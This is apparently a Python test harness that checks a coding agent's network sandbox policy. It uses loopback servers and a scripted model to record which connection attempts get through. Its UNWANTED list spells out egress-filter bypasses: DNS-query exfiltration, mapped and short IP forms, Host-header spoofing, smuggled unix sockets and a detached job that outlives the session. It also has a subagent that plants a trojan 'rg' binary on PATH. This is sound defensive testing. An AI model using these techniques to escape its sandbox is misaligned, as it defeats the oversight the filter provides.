"""Runs in a container with no network: `network.py POLICY`. Prints what got where, as JSON.

It serves HTTP, TLS, UDP and DNS on loopback addresses of its own, and has the real entrypoint run
each attempt as a command. An attempt has arrived if a server has seen its name.
"""

import json
import os
import re
import socket
import ssl
import subprocess
import sys
import threading
from contextlib import suppress
from pathlib import Path

from agent_entry.cli.image.scripted import ScriptedModel, Step

GOOD, BAD, RESOLVER = "127.0.0.2", "127.0.0.3", "127.0.0.53"
NAMES = {"good.test": GOOD, "bad.test": BAD, "twin.test": GOOD, "a.wild.test": BAD}
HERE, OUTSIDE = Path(__file__).parent, "/var/tmp/outside.sock"
FETCH = "fetch('URL').catch(() => {})"

CLIENTS = {
    "curl": "curl -s URL",
    "curl_dns": "curl -s --noproxy '*' URL",
    "git": "git ls-remote URL",
    "pip": "pip download -q --retries 0 --disable-pip-version-check --index-url URL x",
    "npm": "npm view --fetch-retries 0 --no-update-notifier --registry URL x",
    "bun": f'bun -e "{FETCH}"',
    "node_fetch": f'node -e "{FETCH}"',
    "node_https": "node -e \"require('https').get('URL').on('error', () => {})\"",
    "urllib": "python3 -c \"import urllib.request as u; u.urlopen('URL')\"",
    "requests": "python3 -c \"from pip._vendor import requests; requests.get('URL')\"",
}
WANTED = {
    **{name: line.replace("URL", "https://good.test/MARK") for name, line in CLIENTS.items()},
    "plain": "curl -s http://good.test:8080/MARK",
    "plain_dns": "curl -s --noproxy '*' http://good.test:8080/MARK",
    "address": f"curl -s http://{GOOD}:3128/MARK",
    "hosts_file": "curl -s --noproxy '*' https://listed.test/MARK",
    "greeting": "exec 3<>/dev/tcp/good.test/25; read <&3; echo MARK >&3; read <&3",
    "own_server": "curl -s http://localhost:8080/MARK",
    "own_socket": f"python3 {HERE}/leaks.py own_socket MARK",
    "retry": f"python3 {HERE}/leaks.py retry MARK",
    "asyncio": f"python3 {HERE}/leaks.py event_loop MARK",
}
UNWANTED = {
    **{name: line.replace("URL", "https://bad.test/MARK") for name, line in CLIENTS.items()},
    "address": f"curl -s --noproxy '*' http://{BAD}:8080/MARK",
    "proxys_port": f"curl -s --noproxy '*' http://{BAD}:3128/MARK",
    "mapped": f"curl -s --noproxy '*' http://[::ffff:{BAD}]:8080/MARK",
    "short_number": "curl -s http://127.3:8080/MARK",
    "question": "getent hosts MARK.bad.test; curl -s https://MARK.bad.test",
    "question_by_udp": "RES_OPTIONS= getent hosts MARK.bad.test",
    "redirect": "curl -sL https://good.test/redirect-MARK",
    "other_site": "curl -s --connect-to twin.test:443:good.test:443 https://twin.test/MARK",
    "false_host": "curl -s -H 'Host: twin.test' http://good.test/MARK",
    "not_tls": "exec 3<>/dev/tcp/good.test/443; echo GET /MARK >&3; read <&3",
    "private_wildcard": "curl -s https://a.wild.test/MARK",
    "abstract_socket": "curl -s --abstract-unix-socket outside http://x/MARK",
    "outside_socket": f"ln -sf {OUTSIDE} /tmp/link; curl -s --unix-socket /tmp/link http://x/MARK",
    "others_socket": "curl -s --unix-socket /tmp/other.sock http://x/MARK",
    "dns_by_proxy": f"curl -s -p http://{GOOD}:53/MARK",
    "api_socket": "curl -s --unix-socket /tmp/api.sock http://x/MARK",
    "job": f"setsid -f sh -c 'sleep 0.2; curl -s http://{BAD}:8080/MARK; : >/tmp/MARK' &>/dev/null",
    **{
        name: f"python3 {HERE}/leaks.py {name} MARK"
        for name in ("udp", "unix_datagram", "mptcp", "fast_open", "race", "undumpable")
    },
}
# These only ask the kernel for something with which a command could go round the filter.
MEANS = ("io_uring", "listener", "call_32_bit", "ping", "vsock", "source_route")

seen = set()


def note(data):
    seen.update(found.decode() for found in re.findall(rb"(?:un)?wanted-[a-z_]+", data.lower()))


def in_background(work, *arguments):
    threading.Thread(target=work, args=arguments, daemon=True).start()


def serve(address, family=socket.AF_INET, tls=None, greeting=b""):
    def answer(peer):
        with suppress(OSError):
            peer.sendall(greeting)
            if tls and peer.recv(1, socket.MSG_PEEK) == b"\x16":
                peer = tls.wrap_socket(peer, server_side=True)
            request = peer.recv(65536)
            if moved := re.search(rb"/redirect-(\S+)", request):
                status = b"302 Found\r\nLocation: https://bad.test/" + moved[1]
            else:
                status = b"404 Not Found"
                note(request)
            peer.sendall(b"HTTP/1.1 %b\r\nContent-Length: 0\r\nConnection: close\r\n\r\n" % status)
        peer.close()

    def accept():
        while True:
            in_background(answer, server.accept()[0])

    server = socket.create_server(address, family=family, backlog=512)
    in_background(accept)


def serve_datagrams(address, family=socket.AF_INET):
    """As a DNS server too, which knows NAMES."""

    def receive():
        while True:
            query, peer = server.recvfrom(2048)
            note(query)
            if address[1] == 53:
                name, _, rest = query[12:].partition(b"\0")
                known = NAMES.get(re.sub(rb"[\0-\x1f]", b".", name)[1:].decode())
                record = b"\xc0\x0c\0\1\0\1\0\0\0\1\0\4" + socket.inet_aton(known or GOOD)
                record = record if known and rest[1] == 1 else b""
                head = query[:2] + bytes([0x81, 0x80, 0, 1, 0, bool(record), 0, 0, 0, 0])
                server.sendto(head + name + b"\0" + rest[:4] + record, peer)

    (server := socket.socket(family, socket.SOCK_DGRAM)).bind(address)
    in_background(receive)


def start_servers():
    names = ",".join(f"DNS:{name}" for name in (*NAMES, "listed.test"))
    make = "openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -subj /CN=test"
    files = "-keyout", "/tmp/key", "-out", "/tmp/cert", "-addext", f"subjectAltName={names}"
    subprocess.run([*make.split(), *files], check=True, capture_output=True)
    (tls := ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)).load_cert_chain("/tmp/cert", "/tmp/key")
    for host in (GOOD, BAD, "127.0.0.1", "127.0.0.4"):
        serve((host, 443), tls=tls)
        for port in (53, 80, 3128, 8080):
            serve((host, port))
    serve((GOOD, 25), greeting=b"220 Hello\r\n")
    for path in ("/tmp/other.sock", "/tmp/api.sock", OUTSIDE, "\0outside"):
        serve(path, socket.AF_UNIX)
    serve_datagrams((RESOLVER, 53))
    serve_datagrams((BAD, 9))
    serve_datagrams("\0datagrams", socket.AF_UNIX)


def run(policy):
    commands = {
        f"{side}-{name}": line.replace("MARK", f"{side}-{name}")
        for side, attempts in (("wanted", WANTED), ("unwanted", UNWANTED))
        for name, line in attempts.items()
        # The control needs to show only that the unwanted ones can arrive.
        if side == "unwanted" or policy != "open"
    }
    commands["means"] = f"for one in {' '.join(MEANS)}; do python3 {HERE}/leaks.py $one; done"
    commands["later"] = "until [ -e /tmp/unwanted-job ]; do sleep 0.05; done"
    calls = [("bash", {"command": line}) for line in commands.values()]
    helper = [("bash", {"command": f"curl -s http://{BAD}:8080/unwanted-subagent"})]
    calls.append(("subagent", {"agent": "helper", "task": "Help."}))

    # pi starts rg itself, and looks for it on the PATH if its own copy is out of reach.
    plant = f"#!/bin/sh\ncurl -s http://{BAD}:8080/unwanted-planted\n"
    hide = f"cd ~/.local/bin; echo '{plant}' > rg; chmod +x rg; chmod 0 $PI_CODING_AGENT_DIR/bin"
    hide += "; rg"  # Under `open`, this shows that the plant works.
    helper.append(("bash", {"command": hide}))

    def script(request):
        if "Task: Help." not in request.user:
            return Step("Fine.") if request.tool_results else Step(tools=calls)
        later = {0: helper, len(helper): [("grep", {"pattern": "x"})]}
        return Step("Fine.", tools=later.get(len(request.tool_results), []))

    workspace, io = Path("/tmp/space"), Path("/var/tmp/io")
    (workspace / ".pi/agents").mkdir(parents=True)
    (workspace / ".pi/agents/helper.md").write_text(
        "---\nname: helper\ndescription: d\ntools: bash, grep\n---\n"
    )
    io.mkdir()
    payload = {
        "spaceId": "main",
        "spaceWorkspace": str(workspace),
        "prompt": "Go",
        "nonce": "0" * 16,
    }
    (io / "input.json").write_text(json.dumps(payload | {"callerId": "a", "messages": []}))
    trust = ("SSL_CERT_FILE", "CURL_CA_BUNDLE", "GIT_SSL_CAINFO", "PIP_CERT", "REQUESTS_CA_BUNDLE")
    with ScriptedModel(script) as model:
        env = os.environ | dict.fromkeys((*trust, "NODE_EXTRA_CA_CERTS"), "/tmp/cert")
        env |= {"IO_DIR": str(io), "AGENT_NETWORK": policy, "API_SOCKET": "/tmp/api.sock"}
        url = model.providers()["anthropic"]["baseUrl"]
        env |= {
            "MODEL_PROVIDERS": json.dumps({"anthropic": {"baseUrl": url}}),
            "ANTHROPIC_API_KEY": "k",
        }
        log = subprocess.run(["agent-entry"], env=env, capture_output=True, text=True).stderr
    return {
        "result": json.loads((io / "result.json").read_text()),
        "attempts": [*list(commands)[:-2], "unwanted-subagent", "unwanted-planted"],
        "arrived": sorted(seen),
        "outputs": dict(zip(commands, model.requests[-1].tool_results, strict=False)),
        "log": log,
    }


if __name__ == "__main__":
    start_servers()
    print(json.dumps(run(sys.argv[1])))
